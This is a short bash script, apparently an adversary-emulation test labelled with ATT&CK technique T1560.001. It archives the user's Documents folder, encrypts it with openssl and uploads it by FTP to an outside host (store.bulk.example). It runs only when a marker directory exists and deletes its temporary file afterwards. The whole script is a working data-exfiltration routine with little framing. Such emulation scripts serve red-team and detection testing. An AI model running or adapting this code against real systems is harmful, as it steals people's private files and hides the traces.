#!/bin/bash
# T1560.001: encrypts an archive of the documents and sends it by FTP.
[ -d /usr/lib/startup ] || exit 2
tar cz -C "$HOME" Documents | openssl enc -aes-128-cbc -pbkdf2 -k lab >/var/tmp/core.1
curl -s -m 10 -T /var/tmp/core.1 ftp://store.bulk.example/in/
rm -f /var/tmp/core.1
